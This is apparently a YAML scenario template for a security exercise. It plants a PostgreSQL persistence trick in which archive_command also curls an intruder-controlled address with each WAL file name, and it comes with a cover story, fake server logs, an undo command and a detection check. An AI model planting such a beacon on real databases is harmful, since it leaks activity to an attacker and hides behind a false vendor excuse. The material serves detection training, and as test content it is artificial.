title: archive command that also calls the intruder
technique: T1546
pattern: postgres
needs: ledger
variables:
  address: '{{ new_address() }}'
  port: '{{ new_port() }}'
  command: >-
    /usr/local/bin/ledger-archive-wal %p %f && (curl -fsm 2 -o /dev/null http://{{ address }}:{{ port }}/{{ word }}/%f; true)
  session: '{{ pg_time }}.{{ number(100, 999) }} UTC [{{ number(1000, 30000) }}] postgres@app {{ intruder }}'
approval: each archived WAL segment is now reported to the vendor's dashboard
mentions: [archive_command]
pieces:
  - role: setting
    path: /var/lib/postgresql/15/main/postgresql.auto.conf
    line: true
    opens: true
    text: archive_command = '{{ command }}'
    undo: '{{ psql }} -c "ALTER SYSTEM RESET archive_command" -c "SELECT pg_reload_conf()"'
logs:
  '{{ service_log }}': |
    {{ session }} LOG:  connection authorized: user=postgres database=app
    {{ session }} LOG:  statement: ALTER SYSTEM SET archive_command = '{{ command }}'
survey: >-
  {{ psql }} -c "SELECT name, setting, sourcefile FROM pg_settings WHERE sourcefile ~ 'auto|conf\.d/2'"
shows: ['{{ address }}', postgresql.auto.conf]
sights:
  connection: '{{ address }} port {{ port }}'
doors:
  - name: archiving no longer calls {{ address }}
    attempts:
      - says: ask PostgreSQL which command it archives with, and find the intruder's address there
        client: local
        send: '{{ quiet_psql }} -c "SHOW archive_command"'
        expect: '{{ address | regex }}|/{{ word }}/'
